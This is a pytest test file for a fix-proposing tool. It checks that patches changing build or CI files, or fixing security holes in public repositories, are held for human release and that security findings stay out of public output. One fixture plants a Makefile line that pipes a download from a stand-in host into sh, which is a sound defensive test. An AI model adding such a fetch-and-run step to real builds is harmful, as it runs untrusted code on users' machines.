"""Fixes that may not be pushed unread, and what the owner does with them."""

import json

import pytest

from tests.support.hunting import BUGGY, GOOD_FIX, PYTHON, fixing, verdict
from tests.support.site import git

MAKEFILE = GOOD_FIX | {"Makefile": "test:\n\tcurl example.invalid | sh\n"}
HOLE = "Fix an authentication bypass"
EMPTY_LIST = {
    "lib.py": BUGGY.replace("items[0]", "items[0] if items else None"),
    "test_empty.py": "from lib import first\n\n\ndef test_empty():\n    assert first([]) is None\n",
}
WORKFLOW = ".github/workflows/ci.yml"


def fixes(site):
    rows = site("fixes", "list", "--all", "--json").json["fixes"]
    return {row["id"]: (row["status"], row["reason"]) for row in rows}


def branches(repo):
    return repo.git.run("for-each-ref", "--format=%(refname:short)", "refs/heads").split()


def test_a_patch_to_the_build_is_held_until_a_human_releases_it(hunting):
    hunt = hunting(fixing(MAKEFILE), "auto-merge", forge="github")
    site = hunt.site
    assert hunt.night() == ("reported", "changes-ci")
    assert "countersign fixes show FIX-0001" in hunt.row["explanation"]
    assert hunt.night()[0] == "duplicate"
    assert hunt.night() == ("skipped", "unchanged")
    assert "+\tcurl example.invalid" in site("fixes", "show", "fix-1", "--json").json["patch"]

    assert "only a human" in site("fixes", "release", "FIX-0001").err
    assert branches(hunt.repo) == ["main"]
    assert site("fixes", "release", "FIX-0001", typing="").code == 0
    assert len(hunt.repo.pulls) == 1
    assert "close its pull request" in site("fixes", "drop", "FIX-0001").err


def test_a_held_fix_that_fills_the_cap_is_named_and_a_dropped_one_never_returns(hunting):
    hunt = hunting(fixing(MAKEFILE), max_open=1)
    hunt.night()
    assert hunt.night() == ("skipped", "at-cap")
    assert "countersign fixes show FIX-0001" in hunt.row["explanation"]
    assert hunt.site("fixes", "drop", "FIX-0001", "--reason", "No.").code == 0
    assert hunt.night() == ("duplicate", "already-rejected")
    assert "is dropped" in hunt.site("fixes", "release", "FIX-0001", typing="").err
    assert hunt.site("fixes", "show", "FIX-0009").code == 2


@pytest.mark.parametrize("said_by", ["words", "flag"])
def test_a_security_fix_for_a_public_repository_is_held(hunting, said_by):
    flagged = fixing().replace('"tests_pass"', '"security": true, "tests_pass"')
    hunt = hunting(fixing(summary=HOLE) if said_by == "words" else flagged, forge="github")
    hunt.repo.private = False
    assert hunt.night() == ("reported", "security")
    assert branches(hunt.repo) == ["main"]


def test_a_vulnerability_is_held_again_when_a_later_night_mends_it_in_plain_words(hunting):
    hunt = hunting(fixing({"lib.py": GOOD_FIX["lib.py"]}, summary=HOLE), forge="github")
    hunt.repo.private = False
    hunt.night()
    hunt.use(fixing())
    assert hunt.night() == ("reported", "security")
    assert branches(hunt.repo) == ["main"]


def test_a_fix_is_signed_off_by_its_author_where_that_is_asked_for(hunting):
    author = '[author]\nname = "Ana"\nemail = "ana@example.com"\n'
    hunt = hunting(fixing(), more=author + "[hunt.repos.app]\nsignoff = true\n")
    hunt.night()
    trailer = "--format=%(trailers:key=Signed-off-by,valueonly)"
    assert git(hunt.repo, "log", "-1", trailer, "countersign/FIX-0001") == "Ana <ana@example.com>"


def test_a_release_is_refused_once_if_the_repository_has_turned_public(hunting):
    hunt = hunting(fixing(MAKEFILE, summary=HOLE), forge="github")
    assert hunt.night() == ("reported", "changes-ci")
    hunt.repo.private = False
    refused = hunt.site("fixes", "release", "FIX-0001", typing="")
    assert (refused.code, branches(hunt.repo)) == (1, ["main"])
    assert "security fix" in refused.err
    assert hunt.site("fixes", "release", "FIX-0001", typing="").code == 0


@pytest.fixture
def at_cap(hunting):
    """FIX-0001 is open, and FIX-0002 waits for its place."""

    def make(**said):
        hunt = hunting(fixing(EMPTY_LIST), forge="github", files=PYTHON | {WORKFLOW: "on: push\n"})
        hunt.night()
        hunt.use(fixing(**said))
        for step in ("plan", "fetch", "hunt"):
            hunt.site("hunt", "--step", step)
        hunt.use(verdict(fixed=0), max_open=1)
        for step in ("land", "report"):
            hunt.site("hunt", "--step", step)
        hunt.repo.pulls[0].close("owner")
        return hunt

    return make


def test_room_under_the_cap_exposes_no_vulnerability_in_a_repository_that_turned_public(at_cap):
    hunt = at_cap(summary=HOLE)
    hunt.repo.private = False
    hunt.night()
    assert len(hunt.repo.pulls) == 1
    assert fixes(hunt.site)["FIX-0002"] == ("held", "security")


def test_a_held_fix_is_proven_again_after_the_workflows_change(at_cap):
    hunt = at_cap()
    tip = hunt.repo.commit("main", {WORKFLOW: "on: pull_request\n"})
    assert hunt.night()[0] == "proposed"
    assert hunt.result.code == 0
    assert hunt.repo.git.resolve(f"{hunt.repo.pulls[1].branch}^") == tip


def test_a_held_fix_that_no_longer_applies_is_given_up(at_cap):
    hunt = at_cap()
    hunt.repo.commit("main", {"lib.py": BUGGY.replace("items // size", "int(items / size)")})
    assert hunt.night() == ("reported", "no-longer-proven")
    assert fixes(hunt.site)["FIX-0002"] == ("stale", "no-longer-proven")


def test_a_public_workspace_keeps_a_security_finding_out_of_all_that_it_shows(hunting, tmp_path):
    hunt = hunting(forge="github")
    site = hunt.site
    said = "SQL injection through zebra"
    # From a file, or the settings would give the finding away.
    (script := tmp_path / "agent.sh").write_text(fixing(found=2, summary=said))
    settings = f'public = true\n[hunt]\nagent_command = ["sh", {json.dumps(str(script))}]\n'
    site.commit({"countersign.toml": settings + '[model]\nname = "none"\n'})
    site.repo.private = hunt.repo.private = False

    steps = [site("hunt", "--step", s) for s in ("plan", "fetch", "hunt", "land", "report")]
    home = site.root / ".countersign"
    uploaded = [*home.glob("night/*/*"), *home.glob("transcripts/*")]
    shown = [
        *(step.out + step.err for step in steps),
        *(path.read_text() for path in uploaded),
        *(issue.body for issue in site.repo.issues),
        site.repo.git.run("log", "--all", "-p"),
    ]
    assert not [text for text in shown if "zebra" in text or "test_partial" in text]
    assert branches(hunt.repo) == ["main"]
    assert "A security finding" in steps[-1].out
    assert said in next(home.glob("private/*/findings.md")).read_text()


def test_a_public_workspace_writes_nothing_without_consent(hunting):
    hunt = hunting(fixing(), forge="github")
    site = hunt.site
    site.repo.private = hunt.repo.private = False
    before = site.repo.tip("countersign-state")
    for command in ("hunt", "gate", "pause"):
        refused = site(command)
        assert refused.code == 1
        assert "public = true" in refused.err
    assert site.repo.tip("countersign-state") == before
    assert "public = true" in site("doctor").out
